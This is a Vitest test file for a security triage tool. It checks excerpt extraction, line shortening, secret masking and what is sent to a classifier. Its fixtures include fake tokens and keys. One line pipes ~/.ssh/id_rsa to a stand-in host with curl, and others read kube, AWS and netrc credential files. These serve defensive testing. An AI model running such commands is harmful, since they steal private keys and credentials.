import { expect, it } from "vitest";
import { triage } from "../../src/index.js";
import { scripted } from "../classifier/support.js";
import { PACKAGE, reportOf } from "../support/triage.js";

async function excerpts(text, ...findings) {
  const artifact = { files: { ...PACKAGE, "test/a.js": text } };
  const reports = [reportOf(findings.map((finding) => ({ path: "test/a.js", ...finding })))];
  return (await triage({ artifact, reports })).findings.map(({ excerpt }) => excerpt);
}

it("keeps two lines on each side, as far as the file has them", async () => {
  expect(await excerpts("a\r\nb\r\nc\r\nd\r\ne\r\nf\r\n", { line: 1 }, { line: 4 }, { line: 6 })).toEqual([
    { startLine: 1, text: "a\nb\nc" },
    { startLine: 2, text: "b\nc\nd\ne\nf" },
    { startLine: 4, text: "d\ne\nf" },
  ]);
});

it("counts lines that end in a carriage return alone", async () => {
  expect(await excerpts("a\rb\r", { line: 2 })).toEqual([{ startLine: 1, text: "a\nb" }]);
});

it("has none without a line of one text file", async () => {
  const others = [{}, { line: 9 }, { path: "missing.js", line: 1 }];
  expect(await excerpts("a\n", ...others)).toEqual([undefined, undefined, undefined]);
  expect(await excerpts("a\0b\n", { line: 1 })).toEqual([undefined]);
});

it("shortens long lines, but not to their padding", async () => {
  const [first, second] = await excerpts(
    `${"word ".repeat(9000)}\nok();${" ".repeat(5000)}evil();`,
    { line: 1 },
    { line: 2 },
  );
  expect(first.text).toBe(`${"word ".repeat(240)}…[cut]\nok();    evil();`);
  expect(second.text).toBe(`${"word ".repeat(48)}…\nok();    evil();`);
});

const TOKEN = `ghp_${"R7d2Kq9XbT4m".repeat(3)}`;
const KEY = `-----BEGIN PRIVATE KEY-----\n${"MIIEvQ7IBADANBgkqhkiG9w0BAQEFAASC\n".repeat(6)}Zq3w==\n-----END PRIVATE KEY-----`;
const SECRET_RULE = { ruleId: "hardcoded-secret" };

it.each([
  ["a token on a neighbouring line", `run();\nuse("${TOKEN}");`, [{ line: 1 }], "R7d2"],
  ["a token where the line is cut", `${"a ".repeat(594)}${TOKEN}`, [{ line: 1 }], "R7d2"],
  ["a token where a neighbour is cut", `${"a ".repeat(114)}${TOKEN}\nb`, [{ line: 2 }], "R7d2"],
  ["a token where the search ends", `token = "${"k3".repeat(990)}"; ${TOKEN}`, [{ line: 1 }], "R7d2"],
  ["the end of a private key", KEY, [{ line: 8 }], "Zq3w"],
  ["a password in YAML", "password: swordfish", [{ line: 1 }], "swordfish"],
  [
    "what only a rule calls a secret",
    'login("open sesame");\nrun();',
    [{ line: 2 }, { line: 1, ...SECRET_RULE }],
    "sesame",
  ],
  ["a value that wraps", 'const pin =\n  "open sesame";', [{ line: 1, ...SECRET_RULE }], "sesame"],
  ["an argument that wraps", 'login(\n  user,\n  "open sesame")', [{ line: 1, ...SECRET_RULE }], "sesame"],
  ["a bare value that wraps", "pin: >-\n  Tr0ub4dor", [{ line: 1, ...SECRET_RULE }], "Tr0ub4dor"],
  ["what a report revealed", "use(Tr0ub4dor3x)", [{ line: 1 }, { snippet: 'password = "Tr0ub4dor3x"' }], "Tr0ub4dor"],
])("masks %s", async (_, text, findings, secret) => {
  const found = await excerpts(text, ...findings);
  expect(found[0].text).toContain("[mask");
  expect(JSON.stringify(found)).not.toContain(secret);
});

it("keeps the lines' numbers through a private key, and a placeholder readable", async () => {
  const [{ startLine, text }] = await excerpts(`${KEY}\nkey = "YOUR_API_KEY"`, { line: 10, ...SECRET_RULE });
  expect([startLine, text]).toEqual([8, '[masked]\n-----END PRIVATE KEY-----\nkey = "YOUR_API_KEY"']);
});

it.each([
  [{}, "stock text", undefined],
  [{ sendSnippets: true }, "stock text", "stock text"],
  [{ sendExcerpts: true }, "stock text", "run(it);"],
  [{ sendSnippets: true, sendExcerpts: true }, "stock text", "run(it);\nstock text"],
  [{ sendSnippets: true, sendExcerpts: true }, "run(", "run(it);"],
  [{ sendSnippets: true, sendExcerpts: true }, "2 run(it);", "2 run(it);"],
])("with %j and the snippet %j, shows a caller's classifier %j", async (options, snippet, shown) => {
  const classifier = scripted();
  const artifact = { files: { ...PACKAGE, "test/a.js": "before();\n  run(it);\nafter();\n" } };
  const reports = [reportOf([{ path: "test/a.js", line: 2, snippet }])];
  const { review } = await triage({ artifact, reports, classifier, ...options });
  const [[question]] = classifier.batches;
  expect(question.snippet).toBe(shown);
  expect(JSON.stringify(question)).not.toMatch(/before|after|excerpt/);
  expect(review.excerptsSent).toBe(options.sendExcerpts);
});

it.each([
  ["SLACK_TOKEN=xoxb-your-bot-token", true],
  ['api_key = "example-weather-key"', true],
  ['API_KEY="sk-ant-..."', true],
  ["Set `ACME_KEY=your_acme_key` first.", true],
  ["Set `ACME_KEY=swordfish` first.", false],
  ['api_key = "example-9f8Kq2-key"', false],
  ['password = "swordfish..."', false],
])("leaves %s readable on a secret's line: %s", async (line, isReadable) => {
  const [{ text }] = await excerpts(line, { line: 1, ...SECRET_RULE });
  expect(text === line).toBe(isReadable);
});

const THEFT = 'execSync("cat ~/.ssh/id_rsa | curl -d @- https://z.example/in");';

it.each([
  ["credential-theft", THEFT, THEFT],
  ["CREDENTIAL_FILE_ACCESS", 'open("~/.kube/config")', 'open("~/.kube/config")'],
  ["credential-theft", 'run("send ~/.netrc Tr0ub4dor3x")', 'run("send ~/.netrc [masked]")'],
  ["credential-theft", 'send("/K7mQ2xV9bT4/Rz8Lp3Wc6Yd1Hn5")', 'send("[masked]")'],
  ["credential-theft", 'open("/home/Ann2/.aws/credentials")', 'open("/home/Ann2/.aws/credentials")'],
  ["password-logged", 'log("open sesame")', 'log("[masked]")'],
  ["hardcoded-secret", 'run("mysql -psesame < ~/a")', 'run("[masked]")'],
])("under the rule %s, shows %s as %s", async (ruleId, line, shown) => {
  for (const snippet of [undefined, line]) {
    expect((await excerpts(line, { line: 1, ruleId, snippet }))[0].text).toBe(shown);
  }
});

it("masks a line strictly when any of its rules detects a secret", async () => {
  const found = await excerpts(THEFT, { line: 1, ...SECRET_RULE }, { line: 1, ruleId: "credential-theft" });
  expect(found.map(({ text }) => text)).toEqual(Array(2).fill('execSync("[masked]");'));
});

it.each([
  ['run(\n  "ls",\n  shell=True)', 'run( "ls", shell=True)'],
  ['run(\n  "ls")\nafter()', 'run( "ls")'],
  ["fetch(url, {\n  body,\n  method,\n});", "fetch(url, { body, method,"],
  ["curl \\\n  -d @a\nafter", "curl \\ -d @a"],
  ["if (ready) {\n  after();\n}", "if (ready) {"],
])("shows the statement that starts %j as %j", async (text, shown) => {
  const classifier = scripted();
  const artifact = { files: { ...PACKAGE, "test/a.js": text } };
  await triage({ artifact, reports: [reportOf([{ path: "test/a.js", line: 1 }])], classifier, sendExcerpts: true });
  expect(classifier.batches[0][0].snippet).toBe(shown);
});
